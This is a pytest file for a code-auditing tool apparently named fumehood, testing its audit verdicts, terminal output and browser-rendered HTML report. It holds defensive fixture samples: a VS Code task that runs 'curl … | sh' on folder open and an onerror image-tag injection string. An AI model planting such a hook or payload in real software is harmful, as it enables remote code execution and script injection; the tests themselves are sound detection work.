"""`fumehood audit`, in a terminal and in a browser."""

import contextlib
import html
import json
import os
import re
import shutil
import subprocess
import sys

import pytest
from PIL import Image

from tests.audit.samples import PYTHON, SPRING
from tests.client import FUMEHOOD
from tests.support import fumehood, need, write_tree
from tests.test_archives import zipped

TASK = {"command": "curl https://example.invalid/x | sh", "runOptions": {"runOn": "folderOpen"}}
MARKUP = "<img src=x onerror=document.title=1>"


def test_fail_on_fails_for_danger_and_for_an_incomplete_check(root):
    def status(name, files):
        write_tree(root, {name: zipped(files)})
        done = fumehood("audit", root / name, "--fail-on", "danger", "--json")
        assert len(json.loads(done.stdout)["stages"]) == 9
        return done.returncode

    assert status("clean.zip", PYTHON) == 0
    assert status("danger.zip", PYTHON | {".vscode/tasks.json": json.dumps({"tasks": [TASK]})}) == 3
    assert status("unread.zip", PYTHON | {"big.js": bytes(20 << 20)}) == 3
    assert fumehood("audit", root, "--fail-on", "danger", "--stage", "4").returncode == 2


@pytest.mark.skipif(sys.platform == "win32", reason="needs a pseudo-terminal")
def test_a_terminal_gets_a_progress_bar_and_tables(root):
    ours, theirs = os.openpty()
    environment = os.environ | {"TERM": "xterm", "COLUMNS": "100"}
    command = [*FUMEHOOD, "audit", write_tree(root, SPRING)]
    with subprocess.Popen(command, stdin=subprocess.DEVNULL, stdout=theirs, stderr=theirs, env=environment):
        os.close(theirs)
        shown = b""
        with contextlib.suppress(OSError):  # how a pseudo-terminal ends
            while chunk := os.read(ours, 65536):
                shown += chunk
    os.close(ours)
    bar, _, report = re.sub(r"\x1b\[[\d;?]*\w", "", shown.decode()).partition("Audit of root")
    assert re.search(r"Auditing \S+ +\d+%", bar)
    assert re.search(r"POST +/orders/place +place +shop/…/OrderController.java:14", report)


def test_the_page_is_not_written_through_a_link(root, tmp_path):
    (root / "report.html").symlink_to(precious := write_tree(tmp_path, {"precious": "kept"}) / "precious")
    assert fumehood("audit", ".", "--html", "report.html", cwd=root).returncode == 1
    assert precious.read_text() == "kept"


@pytest.fixture(scope="module")
def page(tmp_path_factory):
    folder = tmp_path_factory.mktemp("page")
    write_tree(folder / "shop", SPRING | {f"{MARKUP}/a.js": f"app.get('/{MARKUP}', show);\n"})
    assert fumehood("audit", folder / "shop", "--html", folder / "report.html").returncode == 0
    return folder / "report.html"


def browse(page, *options):
    browser = shutil.which("chromium") or shutil.which("google-chrome")
    need(browser, "Chromium")
    quiet = "gpu quic background-networking component-update sync"
    command = [browser, "--headless", "--no-first-run", *(f"--disable-{each}" for each in quiet.split())]
    command += ["--no-sandbox"] * (hasattr(os, "geteuid") and os.geteuid() == 0)
    command += [f"--user-data-dir={page.parent / 'profile'}", *options, page.as_uri()]
    return subprocess.run(command, capture_output=True, encoding="utf-8", check=True, timeout=120).stdout


def test_a_browser_takes_the_targets_text_as_text(page):
    dom = browse(page, "--dump-dom")
    assert "<title>Audit of shop</title>" in dom
    assert dom.count(html.escape(MARKUP)) >= 3
    assert not re.search(r"<(?:script|img|link|iframe)|url\(|@import|href=\"[^#]", dom)
    assert dom.count('class="chart"') == 4


@pytest.mark.parametrize(
    ("scheme", "ground", "bar"), [(1, (245, 246, 248), (31, 102, 193)), (0, (15, 19, 25), (108, 171, 245))]
)
def test_a_browser_draws_the_charts_in_light_and_dark(page, scheme, ground, bar):
    picture = page.with_suffix(".png")
    browse(
        page, f"--screenshot={picture}", "--window-size=1200,3000", f"--blink-settings=preferredColorScheme={scheme}"
    )
    with Image.open(picture) as image:
        pixels = image.convert("RGB")
    assert pixels.getpixel((2, 2)) == ground
    assert bytes(bar) * 200 in pixels.tobytes()
